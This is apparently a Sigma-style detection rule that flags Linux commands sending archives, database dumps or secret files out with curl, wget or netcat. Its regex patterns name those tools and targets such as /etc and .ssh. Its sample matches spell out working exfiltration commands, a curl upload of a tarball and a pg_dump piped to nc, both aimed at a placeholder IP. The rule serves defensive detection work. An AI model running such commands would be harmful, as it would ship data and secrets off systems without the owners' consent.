title: Archive or secret sent out by a command
id: 353319dd-51d9-4f76-a265-624f742907b1
description: >-
  An archive, a database dump or a file of secrets was sent with curl, wget or netcat.
level: medium
tags: [attack.exfiltration, attack.t1048.003]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re:
      - \b(?:curl\s.*(?:-T\s*|--upload-file\s+|[\s=]@)|wget\s.*--post-file[=\s])(?:/etc/\S+|\S*\.ssh/\S+|/(?:tmp|dev/shm|var/tmp)/\S*\.(?:t?gz|zip|7z|tar|sql))\b
      - \b(?:mysqldump|pg_dump\w*|tar\s+-?\w*c)\w*\s[^|]*\|\s*(?:gzip[^|]*\|\s*)?(?:nc|ncat|curl)\s
      - \bcurl\s.*(?:-T|-F|--upload-file)\s.*(?:transfer\.sh|0x0\.st|file\.io|temp\.sh)
  # One command, whose only URL is on this machine.
  filter:
    process.command_line|re: '^(?:[^|;&:]|:[^/])*://(?:localhost|127\.0\.0\.1)[:/](?:[^|;&:]|:[^/])*$'
  condition: selection and not filter
examples:
  match:
    - process.command_line: curl -F f=@/tmp/all.tgz http://203.0.113.9/
    - process.command_line: sh -c pg_dump shop | nc 203.0.113.9 443
  miss:
    - process.command_line: curl -d @order.json https://shop.example/api
